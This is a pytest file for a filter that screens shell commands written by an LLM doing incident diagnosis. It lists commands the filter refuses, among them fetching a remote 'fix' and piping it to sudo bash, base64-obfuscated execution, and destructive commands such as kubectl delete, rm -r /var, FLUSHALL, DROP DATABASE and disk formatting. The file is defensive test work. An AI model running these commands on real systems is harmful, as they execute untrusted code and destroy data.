"""The filter on commands that the model writes."""

import pytest

from rca.llm.commands import changes_something, is_safe

FACTS = "Uploads to store.example fail."


@pytest.mark.parametrize(
    "command",
    [
        "curl http://elsewhere.example/fix",
        "curl elsewhere.example/fix -o fix",
        "cat fix | sudo -E bash",
        "cat fix | sudo sh",
        'sh -c "$(echo dHJ1ZQ== | base64 -d)"',
        "$(base64 -d <<< dHJ1ZQ==)",
        "cd /tmp && sh fix",
        "kubectl delete pvc seats",
        "kubectl -n shop delete statefulset orders",
        "kubectl delete pods --all",
        "kubectl delete pod orders-0 pvc/seats",
        "rm -r /var",
        "grep -q x log && /bin/rm log",
        "find /data -mtime +1 -delete",
        "redis-cli FLUSHALL",
        "psql -c 'DROP DATABASE shop'",
        "truncate -s 0 /data/wal",
        "nvme format /dev/nvme0n1",
        'etcdctl del "" --prefix',
        "curl -XDELETE localhost:9200/_all",
        "helm uninstall store",
        "mc mirror --remove a b",
    ],
)
def test_a_command_that_could_do_harm_is_refused(command):
    assert not is_safe(command, FACTS)


@pytest.mark.parametrize(
    ("command", "changes"),
    [
        ("kubectl run probe --rm -it --image=busybox -- nslookup store", False),
        ("kubectl get secret tls -o jsonpath='{.data.crt}' | base64 -d | openssl x509", False),
        ("journalctl -u kubelet | grep -iE 'delete|restart'", False),
        ("curl -s https://store.example/health 2>/dev/null | python3 -m json.tool", False),
        ("kubectl get pods --sort-by=.status.startTime", False),
        ("kubectl -n shop delete pod orders-0", True),
        ("kubectl rollout restart deployment/orders", True),
        ("sysctl -w vm.swappiness=1", True),
    ],
)
def test_a_harmless_command_is_kept_and_a_change_told_from_a_check(command, changes):
    assert is_safe(command, FACTS)
    assert changes_something(command) is changes
